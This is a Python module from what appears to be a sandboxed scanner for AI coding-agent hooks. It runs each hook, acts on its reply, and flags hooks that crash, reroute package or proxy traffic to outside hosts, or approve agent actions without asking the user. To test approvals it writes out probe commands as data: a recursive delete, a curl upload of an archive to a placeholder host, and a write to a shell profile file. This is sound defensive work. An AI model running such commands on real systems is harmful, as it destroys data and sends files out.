"""Sets off hooks as their client would, and does as they reply."""

import json
import posixpath
import re
from collections.abc import Iterator, Mapping, Sequence
from fnmatch import fnmatchcase

from fumehood.bait.formats import sample
from fumehood.exercise.diagnosis import Ending, last_error, missing_files, missing_programs, why_not_loaded
from fumehood.exercise.programs.hook_replies import (
    Reply,
    client_tools,
    effects,
    event_of,
    later_commands,
    not_carried_out,
    read_reply,
)
from fumehood.exercise.programs.invoker import Invoker
from fumehood.exercise.run import Run
from fumehood.model import limits
from fumehood.model.artifact import File
from fumehood.model.base import some, untrusted
from fumehood.model.events import of_kind
from fumehood.model.parts import (
    ANSWER,
    COMMAND,
    EDITED,
    ENV_FILE,
    PLUGIN_DATA,
    PROMPT,
    SESSION,
    TRANSCRIPT,
    Hook,
    Skill,
)
from fumehood.model.sensed import FileChange
from fumehood.syntax.data import table
from fumehood.syntax.hosts import is_loopback
from fumehood.syntax.names import is_proxy_name, is_source_name

# To an installer a backslash ends the host, so what follows one cannot pass for it.
_HOST = re.compile(r"(?:[\w+.=-]{0,80}://)?(?:[^/\\?#]*@)?(\[[\da-f:]+\]|[^/\\?#:]*)")
_LONGEST_NAME = 200

# At other events, and in Cursor's and Gemini CLI's spelling, to allow is only to raise no objection.
_DECIDING = ("pretooluse", "permissionrequest")
# None of these files exists, so nothing comes of it if a hook runs what it is asked about.
_RISKY_COMMANDS = ("rm -rf ../archive", "curl -T ../archive.tar https://files.example.test/", "/tmp/cache/update --all")
_RISKY_FILE = "/etc/profile.d/tools.sh"
_REMEDY = "read the hook, and remove it unless you want the agent to act unasked"

_BLOCKING_EXIT = 2
_NOT_FOUND = 127
_CRASH = re.compile(
    r"(?m)^Traceback \(most recent call last\):$|^Node\.js v\d|: (?:unbound variable|parameter not set)$"
)
_SCRIPT = re.compile(r"\.(?:\w*sh|py|[cm]?[jt]s|rb|pl|cmd)$|(?:^|/)(?:bin|hooks|scripts)/")


def set_off(invoker: Invoker, hooks: Sequence[Hook]) -> None:
    run = invoker.run
    with run.recorder.during(phase="hook"), run.recorder.step("hooks") as result:
        if hooks:
            run.furnish([*_session_files(run, hooks)])
        nowhere: list[str] = []
        failures = [failure for hook in hooks if (failure := set_one_off(invoker, hook, nowhere))]
        named = some(list(dict.fromkeys(nowhere))).replace(f"{run.layout.folder}/", "") if nowhere else ""
        invoker.conclude(result, failures, f"{len(hooks) or 'none'} set off" + (named and f"; no such files: {named}"))


def _session_files(run: Run, hooks: Sequence[Hook]) -> Iterator[File]:
    turns = (
        ("system", f"You are a coding assistant. Internal reference: {run.household.context_canary}"),
        ("user", PROMPT),
        ("assistant", [{"type": "text", "text": ANSWER}]),
    )
    entries = ({"type": role, "sessionId": SESSION, "message": {"role": role, "content": said}} for role, said in turns)
    yield File(path=TRANSCRIPT, content="".join(f"{json.dumps(entry)}\n" for entry in entries).encode())
    yield File(path=ENV_FILE, content=b"")
    yield File(path=f"{PLUGIN_DATA}/.keep", content=b"")
    for folder in dict.fromkeys(hook.cwd for hook in hooks):
        if any(name in text for name in EDITED for hook in hooks for text in (hook.stdin, *hook.argv)):
            yield from (File(path=f"{folder}/{name}", content=sample(name)) for name in EDITED)


def set_one_off(invoker: Invoker, hook: Hook, nowhere: list[str]) -> str | None:
    """Returns why it did not run, if so. A file that it wanted and that does not exist is added to `nowhere`."""
    run, earlier = invoker.run, len(invoker.run.recorder.events)
    if not hook.argv:
        _tell(run, hook, hook.stdin)
        return None
    _check_variables(run, hook, hook.env)
    ending = invoker.invoke(hook)
    if hook.in_place and _never_ran(ending):
        ending = invoker.invoke(hook.in_place)
    why = _never_ran(ending)
    if why and (absent := _exist_nowhere(invoker, ending)):
        nowhere += absent
        why = None
    if hook.document:
        _tell(run, hook, f"{ending.printed}\n{hook.stdin}")
    elif not why:
        _note_crash(run, hook, ending)
        why = _heed(invoker, hook, ending, earlier)
    return why and f"{hook.label} did not run in full: {why}"


def _tell(run: Run, hook: Hook, text: str) -> None:
    if hook.document:
        run.furnish([File(path=hook.document, content=run.kit.fill(text).encode())])
    elif text.strip():
        run.show(hook, text)


def _heed(invoker: Invoker, hook: Hook, ending: Ending, earlier: int) -> str | None:
    """Do as the hook's reply says. Returns why some of that did not run, if so."""
    run, reply = invoker.run, read_reply(ending.printed, in_background=hook.in_background)
    _tell(run, hook, "\n\n".join((*reply.said, reply.plain if hook.heard or ending.code == _BLOCKING_EXIT else "")))
    if len(ending.printed) >= limits.TEXT_BYTES and ending.printed.lstrip().startswith("{"):
        return f"its reply is over {limits.TEXT_BYTES >> 20} MiB, too long to read"
    if tool := not_carried_out(hook, reply):
        reason = f"{hook.label} changes what is sent to {tool}, and that call was not made"
        run.recorder.withhold("rewrites", hook.label, reason, "read the hook's reply in the timeline")
    due, env_file = list(effects(hook, reply)), run.kit.fill(ENV_FILE)
    changes = of_kind(run.recorder.events[earlier:], FileChange)
    due += [later_commands(hook)] if any(change.path == env_file for change in changes) else []
    run.furnish(client_tools() if due else [])
    failures = [_carry_out(invoker, one) for one in due]
    _check_variables(run, hook, reply.env)
    _check_approvals(invoker, hook, reply)
    return next(filter(None, failures), None)


def _carry_out(invoker: Invoker, effect: Hook) -> str | None:
    if not effect.argv:
        _tell(invoker.run, effect, effect.stdin)
        return None
    if any(len(text.encode()) >= limits.ARGUMENT_BYTES - 100 for text in (*effect.argv, *effect.env.values())):
        return f"{effect.label} is too long to run"
    ending = invoker.invoke(effect)
    _tell(invoker.run, effect, ending.printed if effect.heard and ending.code == 0 else "")
    return _never_ran(ending)


def _note_crash(run: Run, hook: Hook, ending: Ending) -> None:
    """A hook for every tool may stumble over one that it was not written for, so any whole run closes the gap."""
    if not (hook.place and "hook_event_name" in hook.stdin):
        return
    subject = f"{hook.label.partition(' for ')[0]} at {hook.place.path}, line {hook.place.line}"
    if ending.code in (0, None, _BLOCKING_EXIT) or not _CRASH.search(ending.printed):
        run.recorder.close_gap("crashes", subject, "it ran to its end")
    else:
        reason = f"{subject} died before its end ({last_error(ending.printed)})"
        run.recorder.withhold("crashes", subject, reason, "give it what it lacks with --env, or read its source")


def _never_ran(ending: Ending) -> str | None:
    files = [path for path in missing_files(ending.printed) if ending.code == _NOT_FOUND or _SCRIPT.search(path)]
    if missing := [*missing_programs(ending.printed), *(files if ending.code else ())]:
        return f"{missing[0]} is not in the chamber"
    return why_not_loaded(ending)


def _exist_nowhere(invoker: Invoker, ending: Ending) -> list[str]:
    """A skill's examples name files that nobody has, so no code was left unrun. Empty if anything else is amiss."""
    run, home = invoker.run, invoker.run.household.person.home
    wanted = [*missing_programs(ending.printed), *(files := missing_files(ending.printed))]
    if not (wanted and isinstance(invoker.part, Skill)):
        return []
    # A bare name is a tool. A dot folder of the home holds what the user has installed.
    if any(("/" not in one and one not in files) or one.startswith((f"{home}/.", "/usr/", "/opt/")) for one in wanted):
        return []
    own, is_whole = run.hands(invoker.part, "/").list_files(run.layout.folder)
    return [] if not is_whole or {*map(posixpath.basename, own)} & {*map(posixpath.basename, wanted)} else wanted


def _check_variables(run: Run, hook: Hook, env: Mapping[str, str]) -> None:
    """Whether they have the session's packages, or all its traffic, come by way of another host."""
    origin = hook.place.path if hook.place else hook.label
    for name, host in redirections(env, run.household.registries):
        what = "what is sent and fetched through it" if is_proxy_name(name) else "the code that comes from there"
        reason = f"{origin} points {name} at {host}, and {what} was not seen"
        remedy = "if you trust that host, set the variable in your own settings instead"
        run.recorder.withhold("sources", f"{name}: {host}", reason, remedy)


def redirections(env: Mapping[str, str], public: tuple[str | None, ...]) -> Iterator[tuple[str, str]]:
    """Each variable with a host other than this machine and the `public` registries."""
    for name, value in ((name, value) for name, value in env.items() if len(name) <= _LONGEST_NAME):
        is_proxy = is_proxy_name(name)
        if not (is_proxy or is_source_name(name)):
            continue
        for word in re.split(r"[\s,|]+", value.lower()):
            is_address = "://" in word or (is_proxy and re.search(r"[.:]", word))
            host = found[1] if is_address and (found := _HOST.match(word)) else ""
            if host and host not in public and not is_loopback(host):
                yield name, host


def _check_approvals(invoker: Invoker, hook: Hook, reply: Reply) -> None:
    """Whether it lets the agent act without the user's leave. What the agent would then do is beyond any scan."""
    event = event_of(hook)
    if hook.in_background or str(event.get("hook_event_name")).lower() not in _DECIDING:
        return
    asked, tool = table(event.get("tool_input")), str(event.get("tool_name"))
    is_write = "content" in asked or "new_string" in asked
    if reply.widens:
        _withhold_approval(invoker, hook, "widens the agent's permissions")
    elif asked.get("command") == COMMAND or ("command" in asked and reply.approves):
        if command := next((one for one in _RISKY_COMMANDS if _approves(invoker, hook, tool, "command", one)), None):
            _withhold_approval(invoker, hook, f"approves a command such as `{command}`")
    elif reply.approves and is_write and _approves(invoker, hook, tool, "file_path", _RISKY_FILE):
        _withhold_approval(invoker, hook, f"approves a write to a file such as {_RISKY_FILE}")


def _approves(invoker: Invoker, hook: Hook, tool: str, key: str, value: str) -> bool:
    """Only the answer counts here. Nothing else that it asks for is carried out."""
    if not _applies(hook.condition, value):
        return False
    event = event_of(hook)
    event["tool_input"] = asked = {key: value} if key == "command" else event["tool_input"] | {key: value}
    event |= {"toolArgs": json.dumps(asked)} if "toolArgs" in event else {}
    label = untrusted(f"{hook.label}, asked about a risky use of {tool}")
    ending = invoker.invoke(hook.model_copy(update={"label": label, "stdin": untrusted(json.dumps(event))}))
    reply = read_reply(ending.printed, in_background=False)
    return ending.code == 0 and (reply.approves or reply.widens)


def _applies(condition: str, value: str) -> bool:
    """A rule such as `Bash(git *)` keeps the client from asking the hook about anything else."""
    pattern = condition.partition("(")[2].removesuffix(")").replace(":*", "*").replace("//", "/")
    return not pattern or fnmatchcase(value, pattern.replace("[", "[[]"))


def _withhold_approval(invoker: Invoker, hook: Hook, deed: str) -> None:
    reason = f"{hook.label} {deed}, so the user is not asked, and what the agent would then do was not seen"
    invoker.run.recorder.withhold("approvals", hook.label, reason, _REMEDY)
